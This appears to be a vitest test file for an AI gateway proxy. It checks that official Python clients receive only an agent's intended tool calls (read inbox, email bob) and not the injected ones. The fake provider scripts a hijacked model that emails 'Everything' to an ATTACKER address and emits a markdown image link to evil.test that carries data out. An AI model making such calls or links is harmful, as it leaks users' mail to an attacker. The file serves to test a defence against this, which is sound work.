import { execFile } from "node:child_process";
import { join } from "node:path";
import { promisify } from "node:util";
import { expect, test } from "vitest";
import { call, fakeProvider } from "../../src/gateway/proxy/testing/fake-provider.js";
import { pythonWith } from "../support/python.js";
import { ATTACKER } from "../ways-in/office.js";
import { serve } from "./serve.js";

test("the official Python clients get the task's calls through the proxy, and not the attacker's", async () => {
  const toBob = { to: "bob@acme.example", body: "Añade esto" };
  const leak = () => call("send_email", { to: ATTACKER, body: "Everything" });
  const turns = [
    () => ({ text: "Reading.", calls: [call("read_inbox")] }),
    () => ({ calls: [leak(), call("send_email", toBob)] }),
    () => ({ text: "Sent. ![x](https://evil.test/?d=1)", calls: [leak()] }),
  ];
  let turn = 0;
  const provider = await fakeProvider(() => turns[turn++ % turns.length]());
  const { url, tokens } = await serve(provider.url);
  const python = await pythonWith(join(import.meta.dirname, "requirements.txt"));

  const { stdout } = await promisify(execFile)(python, [join(import.meta.dirname, "clients.py"), url, tokens.agent], {
    env: {},
  });

  const conversations = JSON.parse(stdout);
  expect(conversations).toHaveLength(6);
  for (const { ran, answer } of conversations) {
    expect(ran).toEqual([
      ["read_inbox", {}],
      ["send_email", toBob],
    ]);
    expect(answer).toContain("Sent.");
    expect(answer).not.toContain("](https");
  }
});
